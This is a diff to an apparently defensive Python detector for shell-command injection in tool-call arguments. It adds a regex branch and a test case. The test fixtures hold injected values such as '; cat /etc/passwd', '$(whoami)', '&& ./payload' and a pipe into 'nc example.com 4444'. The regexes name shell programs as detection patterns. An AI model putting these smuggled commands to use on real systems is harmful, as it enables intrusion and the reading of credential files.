@@ -18,12 +18,14 @@ _WORDS = "cat echo sleep ping touch kill find head tail tee mv cp dd type del cm
 _ARGUMENT = r"""[-/~$'"\d]|\w+[./:]\w"""
 _RUN = (
     rf"(?:(?:{_PROGRAMS.replace(' ', '|')})(?=\s*(?:\Z|[;&|#`)<>])|\s+(?:{_ARGUMENT}|\w+\s*\Z)|\$\{{?IFS)"
-    rf"|(?:{_WORDS.replace(' ', '|')})(?:\s+(?:{_ARGUMENT})|\$\{{?IFS)|(?:echo|touch) \w+\s*\Z|(?:/usr)?/s?bin/\w|\./\w)"
+    rf"|(?:{_WORDS.replace(' ', '|')})(?:\s+(?:{_ARGUMENT})|\$\{{?IFS)"
+    r"|(?:echo|touch) \w+\s*\Z|(?:/usr)?/s?bin/\w|\./\w)"
 )
 _ANYWHERE = (
     rf"(?:[;|&\n]|\$\()[ \t]{{0,16}}{_RUN}|`{_RUN}[^`]{{0,200}}`\S{{0,80}}\Z|\s>>?[ ]?(?:~|/(?:etc|tmp|dev|var))/"
 )
 _IN_A_NAME = (
+    rf"[;|] ?(?:{_WORDS.replace(' ', '|')}) \w+\Z|"
     r"(?:\$\(|<\()[^)]{1,200}\)|`[^`]{1,200}`|(?:&&|\|\|)\s{0,16}[a-z/.]|\$\{?IFS"
     r"|(?<![\w>])>>?[ ]?[~/]|\s[<>]>?\s?(?:[~/]|\w+\.\w+\Z)"
 )
@@ -55,6 +57,7 @@ def _check(value: Value, hits: list[Hit]) -> Iterator[Finding]:
     fires=[
         call("ping", host="example.com; cat /etc/passwd"),
         call("convert_image", filename="a.png && ./payload"),
+        call("read_file", path="a.txt; cat secrets"),
         call("lookup_user", name="$(whoami)"),
         call("search", query="x | nc example.com 4444"),
         call("read_file", path="notes.txt > /etc/motd"),
